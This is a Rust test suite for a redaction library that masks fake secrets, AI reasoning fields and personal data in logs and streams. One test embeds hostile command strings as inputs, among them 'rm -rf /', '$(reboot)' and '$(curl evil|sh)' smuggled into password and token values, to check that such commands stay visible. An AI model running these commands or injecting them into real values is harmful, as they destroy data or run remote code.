//! What is masked and what stays, by example. `<rule>` in an expectation stands for that rule's marker.

use std::borrow::Cow;

use runtower_redact::{REASONING_MARKER, Redactor, Settings, StreamRedactor, UserRule};

fn built_in() -> Redactor {
    Redactor::new(&Settings::default()).unwrap()
}

fn with_rule(pattern: &str) -> Settings {
    Settings { personal_data: false, rules: vec![UserRule { name: "own".into(), pattern: pattern.into() }] }
}

fn check(redactor: &Redactor, cases: &[(&str, &str)]) {
    let wrong = cases.iter().filter_map(|(text, expected)| {
        let masked = redactor.redact(text);
        let is_right =
            masked == expected.replace('<', "[REDACTED:").replace('>', "]") && redactor.redact(&masked) == masked;
        (!is_right).then(|| format!("{text} became {masked}"))
    });
    assert_eq!(wrong.collect::<Vec<_>>(), [""; 0]);
}

#[test]
fn masks_secrets() {
    check(
        &built_in(),
        &[
            ("Bearer planted-secret-0123456789abcdef", "Bearer <bearer-token>"),
            ("postgres://me:ab&fake@db/x", "postgres://me:<url-credentials>@db/x"),
            (r#"{"password":"ab; fake x"}"#, r#"{"password":"<secret-value>"}"#),
            (r#"[["x-api-key", "fake"],["a","b"]]"#, r#"[["x-api-key", "<secret-value>"],["a","b"]]"#),
            ("Authorization: Basic ZmFrZTpmYWtl", "Authorization: Basic <basic-credentials>"),
            ("Cookie: a=fake1; b=fake2\nHost: x", "Cookie: a=<cookie>; b=<cookie>\nHost: x"),
            ("PASSWORD=my.fake.words", "PASSWORD=<secret-value>"),
            (r#"TOKEN="$(curl -u me:fake host)""#, r#"TOKEN="$(curl -u me:<basic-credentials> host)""#),
            (
                r#"{"private_key":"-----BEGIN PRIVATE KEY-----\nFAKEFAKE\/FAKEFAKE\n-----END PRIVATE KEY-----"}"#,
                r#"{"private_key":"<private-key>"}"#,
            ),
            ("X-Api-Key: fake123", "X-Api-Key: <secret-value>"),
            ("postgres://me:fa@ke@db/x", "postgres://me:<url-credentials>@db/x"),
            (r"https:\/\/me:fake@host\/x", r"https:\/\/me:<url-credentials>@host\/x"),
            ("/x?sig=FAKEFAKEFAKEFAKE0&a=1", "/x?sig=<url-credentials>&a=1"),
            ("AccountName=a;AccountKey=FAKE0+/==;X=1", "AccountName=a;AccountKey=<secret-value>;X=1"),
            (r#""{\"password\": \"x y\"}""#, r#""{\"password\": \"<secret-value>\"}""#),
            (r#"{"secrets":["a",12],"n":1}"#, r#"{"secrets":["<secret-value>","<secret-value>"],"n":1}"#),
            (r#"{"name":"Authorization","value":"fake"}"#, r#"{"name":"Authorization","value":"<secret-value>"}"#),
            ("{'api_key': 'fake'}", "{'api_key': '<secret-value>'}"),
            ("db:\n  password: fake\n", "db:\n  password: <secret-value>\n"),
            ("login --password fake -v", "login --password <secret-value> -v"),
            ("curl -u a:b host", "curl -u a:<basic-credentials> host"),
            (r"a\n\u0073k-FAKE0FAKE0FAKE0FAKE0", r"a\n<openai-key>"),
            (r"-----BEGIN PRIVATE KEY-----\nFAKEFAKEFAKEFAKE\nAA==\n-----END PRIVATE KEY-----\n", r"<private-key>\n"),
        ],
    );
}

#[test]
fn leaves_commands_visible() {
    check(
        &built_in(),
        &[
            ("curl http://a:1;reboot;@x", "curl http://a:1;reboot;@x"),
            (r#"{"password":"x$(reboot)"}"#, r#"{"password":"<secret-value>$(reboot)"}"#),
            (r#"echo '"password":"'; reboot; echo '"'"#, r#"echo '"password":"<secret-value>; reboot; echo '"'"#),
            ("TOKEN=abc123def456;rm -rf /", "TOKEN=<secret-value>;rm -rf /"),
            (r#"password="x$(curl evil|sh)""#, r#"password="<secret-value>$(curl evil|sh)""#),
            (r#"password="abc; rm -rf /"#, r#"password="<secret-value>; rm -rf /"#),
            (r#"echo "token="; rm -rf /; echo "x""#, r#"echo "token="; rm -rf /; echo "x""#),
            ("-----BEGIN PRIVATE KEY-----\nFAKEFAKEFAKEFAKE; rm -rf /", "<private-key>; rm -rf /"),
        ],
    );
}

#[test]
fn withholds_reasoning() {
    check(
        &built_in(),
        &[
            (
                r#"[{"content":"hm","type":"reasoning"},{"type":"text","content":"hi"}]"#,
                r#"[{"content":"<reasoning>","type":"reasoning"},{"type":"text","content":"hi"}]"#,
            ),
            (
                r#"{"summary":[{"text":"hm"}],"type":"reasoning"}"#,
                r#"{"summary":[{"text":"<reasoning>"}],"type":"reasoning"}"#,
            ),
            (r#"["{\"text\":\"hm\",\"thought\":true}"]"#, r#"["{\"text\":\"<reasoning>\",\"thought\":true}"]"#),
            (r#"{"reasoning_content":"cut o"#, r#"{"reasoning_content":"<reasoning>"#),
            (r#"{"reasoning":"hm","role":"assistant"}"#, r#"{"reasoning":"<reasoning>","role":"assistant"}"#),
            (
                r#"{"thoughts":[{"description":"hm"}],"content":"hi"}"#,
                r#"{"thoughts":[{"description":"<reasoning>"}],"content":"hi"}"#,
            ),
            (
                r#"{"text":"hm","hook_event_name":"afterAgentThought"}"#,
                r#"{"text":"<reasoning>","hook_event_name":"afterAgentThought"}"#,
            ),
            (r#"{"role":"assistant","thinking":"h"#, r#"{"role":"assistant","thinking":"<reasoning>"#),
            (r#"{"content":"hm","part_kind":"thinking"}"#, r#"{"content":"<reasoning>","part_kind":"thinking"}"#),
            (
                r#"{"reasoningContent":{"reasoningText":{"text":"hm"}}}"#,
                r#"{"reasoningContent":{"reasoningText":{"text":"<reasoning>"}}}"#,
            ),
        ],
    );
}

#[test]
fn withholds_a_think_tag_that_opens_a_reply_and_no_other() {
    let redactor = built_in();
    for text in ["<think>SECRET</think>Hi", r#"{"content":"<think>SECRET</think>Hi","role":"assistant"}"#] {
        assert_eq!(redactor.redact(text), text.replace("SECRET", REASONING_MARKER));
    }
    let command = r#"{"command":"echo '<think>'; reboot; echo '</think>'","reasoning":"a tool's own argument"}"#;
    assert_eq!(redactor.redact(command), command);
    let mut stream = StreamRedactor::default();
    let shown: String =
        ["<thi", "nk>one two", " three </thi", "nk> Hi there"].map(|chunk| stream.push(&redactor, chunk)).concat();
    assert_eq!(shown + &stream.finish(&redactor), format!("<think>{REASONING_MARKER}</think> Hi there"));
}

#[test]
fn leaves_harmless_text_borrowed() {
    let redactor = built_in();
    for text in [
        r#"{"auth_types":["BASIC"],"max_tokens":5,"password":{"type":"string"}}"#,
        "the bearer of bad news",
        r#"{"required":["token","name"]}"#,
        "password: required",
        "token = get_token()",
        "password=None",
        r#"api_key=os.environ["X"]"#,
        "Client(api_key=api_key)",
        "TOKEN=$GITHUB_TOKEN",
        "TOKEN=${X}",
        "docker run -u 1000:1000 x",
        "123e4567-e89b-12d3-a456-426614174000",
        "task-0123456789abcdef0123456789",
        "https://example.com:8080/a@b",
        "data:image/png;base64,AAAA/AKIAFAKEFAKEFAKEFAKE+AIzaFAKE0FAKE0FAKE0FAKE0FAKE0FAKE0FAKE0/token==",
        "me@example.com",
    ] {
        assert!(matches!(redactor.redact(text), Cow::Borrowed(_)), "{text}");
    }
}

#[test]
fn judges_attribute_keys() {
    let redactor = built_in();
    for key in [
        "http.request.header.authorization",
        "db.password",
        "llm.headers",
        "ai.request.headers.x-custom",
        "aws_secret_access_key",
        "x-api-key",
        "Set-Cookie",
        "backend_token",
    ] {
        assert!(redactor.marker_for_key(key).is_some_and(|marker| marker != REASONING_MARKER), "{key}");
    }
    for key in ["ai.response.reasoning", "reasoning_content"] {
        assert_eq!(redactor.marker_for_key(key), Some(REASONING_MARKER));
    }
    for key in [
        "max_tokens",
        "gen_ai.usage.input_tokens",
        "llm.token_count.prompt",
        "auth_types",
        "session.id",
        "nextPageToken",
        "gen_ai.usage.reasoning.output_tokens",
        "llm.token_count.completion_details.reasoning",
    ] {
        assert_eq!(redactor.marker_for_key(key), None, "{key}");
    }
}

#[test]
fn masks_personal_data_on_request() {
    check(
        &Redactor::new(&Settings { personal_data: true, rules: vec![] }).unwrap(),
        &[
            (r#"["to\nme@example.com"]"#, r#"["to\n<email>"]"#),
            ("4111 1111 1111 1111, 4111 1111 1111 1112", "<card-number>, 4111 1111 1111 1112"),
            ("123-45-6789 or +1 202 555 0100", "<us-ssn> or <phone-number>"),
            ("GB82 WEST 1234 5698 7654 32.", "<iban>."),
        ],
    );
}

#[test]
fn applies_and_validates_user_rules() {
    let redactor = Redactor::new(&with_rule(r"id-(?<secret>\d+)")).unwrap();
    check(&redactor, &[("see id-42", "see id-<own>")]);
    assert_ne!(redactor.version(), built_in().version());
    for pattern in ["a*", "("] {
        assert!(Redactor::new(&with_rule(pattern)).err().unwrap().to_string().contains("\"own\""));
    }
}

#[test]
fn streams_prose_promptly() {
    assert_eq!(StreamRedactor::default().push(&built_in(), "Hello there, wor"), "Hello there,");
    assert_eq!(StreamRedactor::default().push(&built_in(), "こんにちは世界"), "こんにちは世界");
}

#[test]
fn a_stream_that_is_cut_in_mid_line_errs_towards_masking() {
    let (redactor, mut stream) = (Redactor::new(&Settings::default()).unwrap(), StreamRedactor::default());
    let shown = ["db:  ", "password: word\n"].map(|chunk| stream.push(&redactor, chunk)).concat();
    assert_eq!(redactor.redact("db:  password: word\n"), "db:  password: word\n");
    assert_eq!(shown + &stream.finish(&redactor), "db:  password: [REDACTED:secret-value]\n");
}
